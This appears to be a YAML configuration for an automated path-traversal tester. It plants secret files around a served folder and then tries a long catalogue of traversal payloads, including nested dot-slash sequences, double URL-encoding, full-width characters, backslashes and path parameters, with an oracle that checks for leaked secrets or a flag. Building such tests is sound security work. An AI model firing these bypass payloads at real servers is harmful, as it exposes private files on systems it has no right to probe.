name: path traversal
honest: index.txt
raw: "-._~/"

# The secret goes in /tmp, in /app, above the served folder, and in a sibling whose name starts like that folder's.
# The served folder is where the honest file lies, or a folder above it if the request itself names the ones between.
found: {suffix: .txt, up: ../, served: public}
plant:
  - |
    honest=~{honest|shell} beside=~{beside|shell} file= suffix= up=../
    set -f; IFS='
    '
    case $honest in /*) ;; *)
      for match in $(find /app /tmp -name node_modules -prune -o -type f \( -path "*/$honest" -o -path "*/$honest.*" \) -print 2>/dev/null); do
        if [ -z "$file" ] || [ ${#match} -lt ${#file} ]; then file=$match; fi
      done
    esac
    base=${file:-$honest}; base=${base##*/}
    case $base in ?*.*) extension=.${base##*.} ;; *) extension=.txt ;; esac
    case $extension in *[!.a-zA-Z0-9]*) extension=.txt ;; esac
    case $file in "" | */"$honest") suffix=$extension ;; esac
    hide() { printf '%s\n' '~{secret}' >"$1$extension"; }
    hide /tmp/~{name}t
    hide /app/~{name}a
    echo "suffix=$suffix"
    served=${file%/"$honest"*}
    case $served in /*/*)
      for awkward in "O'Brien" 'Zoë Müller' 'v1..v2' '..draft' '50% a+b (1)'; do
        [ -e "$served/$awkward$extension" ] || echo notes 2>/dev/null >"$served/$awkward$extension" || :
      done
      while case $served in /*/*/*) case $beside in */"${served##*/}"/*) ;; *) false ;; esac ;; *) false ;; esac; do
        served=${served%/*} up=../$up
      done
      { mkdir "$served-~{name}" && hide "$served-~{name}/~{name}s" && hide "${served%/*}/~{name}p"; } 2>/dev/null || :
      echo "served=${served##*/}"
      echo "up=$up"
    esac

awkward:
  an apostrophe: "O'Brien~{suffix}"
  accents and a space: "Zoë Müller~{suffix}"
  dots: "v1..v2~{suffix}"
  leading dots: "..draft~{suffix}"
  punctuation: "50% a+b (1)~{suffix}"
  the current folder: "./~{honest}"

groups:
  - oracle: secret
    unless: ["~{name}t~{suffix}", "~{folder}~{name}t~{suffix}"]
    forms: &escapes
      "": {}
      fully escaped: {raw: "-"}
    payloads:
      climb: "../../../../../../../../tmp/~{name}t~{suffix}"
      absolute path: "/tmp/~{name}t~{suffix}"
      two leading slashes: "//tmp/~{name}t~{suffix}"
      from the root: "/../../../../../../../../tmp/~{name}t~{suffix}"
      from the current folder: "././../../../../../../../../tmp/~{name}t~{suffix}"
      through a real folder: "~{folder}../../../../../../../../../../tmp/~{name}t~{suffix}"
      through the honest file: "~{honest}/../../../../../../../../../../tmp/~{name}t~{suffix}"
      nested: "....//....//....//....//....//....//....//tmp/~{name}t~{suffix}"
      nested twice: "......///......///......///......///......///......///tmp/~{name}t~{suffix}"
      nested in the middle: "..././..././..././..././..././..././tmp/~{name}t~{suffix}"
      nested around dot-slash: "...//...//...//...//...//...//tmp/~{name}t~{suffix}"
      dots before the root: "../tmp/~{name}t~{suffix}"
      root left by stripping: "..//tmp/~{name}t~{suffix}"
      doubled slashes: "..//..//..//..//..//..//tmp//~{name}t~{suffix}"
      backslashes: '..\..\..\..\..\..\tmp\~{name}t~{suffix}'
      backslash between the dots: '.\./.\./.\./.\./.\./.\./tmp/~{name}t~{suffix}'
      leading space: " /tmp/~{name}t~{suffix}"
      no extension: "../../../../../../../../tmp/~{name}t"

  - oracle: secret
    unless: ["~{name}t~{suffix}", "~{folder}~{name}t~{suffix}"]
    forms:
      dots escaped: {raw: "-/"}
      slashes escaped: {raw: "-."}
      dots encoded twice: {replace: {"..": "%2e%2e"}}
      slashes encoded twice: {replace: {"/": "%2f"}}
      all encoded twice: {replace: {"..": "%2E%2E", "/": "%2F"}}
      one dot escaped: {replace: {"..": ".%2e"}, raw: "-./%"}
      all escaped in lower case: {replace: {"..": "%2e%2e", "/": "%2f"}, raw: "-.%"}
      full-width: {replace: {"..": "\uff0e\uff0e", "/": "\uff0f"}}
      path parameters: {replace: {"..": "..;"}, raw: "-./;"}
      as a file URL: "file:///~{payload}"
    payloads:
      climb: "../../../../../../../../tmp/~{name}t~{suffix}"

  - oracle: secret
    unless: ["~{name}a~{suffix}", "~{folder}~{name}a~{suffix}"]
    forms: *escapes
    payloads:
      climb to the app: "../../../../../../../../app/~{name}a~{suffix}"
      absolute path of the app: "/app/~{name}a~{suffix}"

  - oracle: secret
    unless: ["~{name}p~{suffix}", "~{served}-~{name}/~{name}s~{suffix}"]
    forms:
      "": {}
      fully escaped: {raw: "-"}
      nested: {replace: {"../": "....//"}}
    payloads:
      just above the folder: "~{up}~{name}p~{suffix}"
      sibling with the same prefix: "~{up}~{served}-~{name}/~{name}s~{suffix}"

  - oracle: flag
    forms:
      "": {}
      fully escaped: {raw: "-"}
      nested: {replace: {"../": "....//"}}
    payloads:
      climb to the flag: "./../../../../../../../../~{flagFile}"
      absolute path of the flag: "/./~{flagFile}"
